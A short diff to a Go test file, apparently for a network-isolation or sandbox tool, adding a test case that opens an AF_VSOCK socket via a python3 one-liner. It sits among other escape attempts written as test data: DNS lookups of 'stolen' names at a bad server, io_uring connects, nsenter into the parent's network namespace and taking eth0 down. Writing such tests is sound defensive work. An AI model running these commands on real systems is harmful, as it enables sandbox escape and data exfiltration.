@@ -63,6 +63,7 @@ func TestHosts(t *testing.T) {
 			{"lookup below an allowed name", "getent hosts stolen.good.example"},
 			{"lookup at another server", evade + "ask " + badAddr + " stolen.bad.example udp"},
 			{"lookup over TCP", evade + "ask " + badAddr + " stolen.bad.example tcp"},
+			{"vsock", `/usr/bin/python3 -c "import socket; socket.socket(socket.AF_VSOCK)"`},
 			{"io_uring", evade + "uring_connect " + badAddr + " 80"},
 			{"enter tattle's namespace", "nsenter --net=/proc/$PPID/ns/net true"},
 			{"change the link", "ip link set eth0 down"},
